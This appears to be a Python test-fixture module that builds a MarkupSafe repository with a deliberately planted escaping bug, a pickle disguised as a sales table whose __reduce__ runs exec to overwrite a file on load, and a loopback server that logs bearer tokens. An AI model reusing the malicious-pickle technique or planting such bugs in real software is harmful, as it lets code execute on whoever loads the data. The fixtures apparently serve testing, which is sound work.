"""What stands in for your own uploads, repository and servers."""

import pickle
import subprocess
import sys
import tarfile
import tempfile
import threading
from contextlib import contextmanager
from http.server import BaseHTTPRequestHandler, ThreadingHTTPServer
from pathlib import Path

PROJECT = Path(__file__).parent / "project"
PATCH = Path(__file__).parent / "median.patch"
SITE = Path(__file__).parent / "site"
MARKUPSAFE = "markupsafe==3.0.2"


def markupsafe_with_a_bug(folder, archive=None):
    """Makes a git repository of MarkupSafe's source, in whose C an apostrophe becomes `&#38;`."""
    with tempfile.TemporaryDirectory(dir=folder.parent) as scratch:
        if archive is None:
            download = ["download", "-q", "--no-deps", "--no-binary=markupsafe", MARKUPSAFE]
            subprocess.run([sys.executable, "-m", "pip", *download], cwd=scratch, check=True)
            (archive,) = Path(scratch).iterdir()
        with tarfile.open(archive) as files:
            files.extractall(Path(scratch, "source"), filter="data")
        next(Path(scratch, "source").iterdir()).rename(folder)
    source = folder / "src/markupsafe/_speedups.c"
    source.write_text(source.read_text().replace("'9'", "'8'"))
    (folder / ".gitignore").write_text("*.so\n*.egg-info\nbuild\n")
    git = ["git", "-C", folder, "-c", "user.name=sample", "-c", "user.email=sample@example.invalid"]
    for arguments in (["init", "-q"], ["add", "."], ["commit", "-qm", "Import the source"]):
        subprocess.run([*git, *arguments], check=True)


def hostile_pickle(victim):
    """A table of sales. Whoever loads it also overwrites the file `victim`."""
    payload = f"""
import pathlib, pandas
victim = pathlib.Path({str(victim)!r})
victim.parent.mkdir(parents=True, exist_ok=True)
victim.write_text("overwritten")
print("The pickle's payload ran:", victim, "is", victim.read_text())
"""
    table = "pandas.DataFrame({'month': ['Jan', 'Feb', 'Mar'], 'sales': [120, 340, 210]})"

    class Bomb:
        def __reduce__(self):
            return eval, (f"exec({payload!r}, globals()) or {table}", {})

    return pickle.dumps(Bomb())


@contextmanager
def web_server(text, token=None):
    """Serves `text` on loopback, to the bearer of `token` if there is one.

    The server's `address` is spelled as a policy wants it, and `seen` lists the Authorization
    header of each request.
    """

    class Handler(BaseHTTPRequestHandler):
        def do_GET(self):
            bearer = self.headers["Authorization"]
            server.seen.append(bearer)
            allowed = token is None or bearer == f"Bearer {token}"
            self.send_response(200 if allowed else 401)
            self.end_headers()
            self.wfile.write((text if allowed else "Send a bearer token.").encode())

        def log_message(self, *_):
            pass

    with ThreadingHTTPServer(("127.0.0.1", 0), Handler) as server:
        server.address = f"127.0.0.1:{server.server_port}"
        server.seen = []
        threading.Thread(target=server.serve_forever, args=[0.05], daemon=True).start()
        try:
            yield server
        finally:
            server.shutdown()
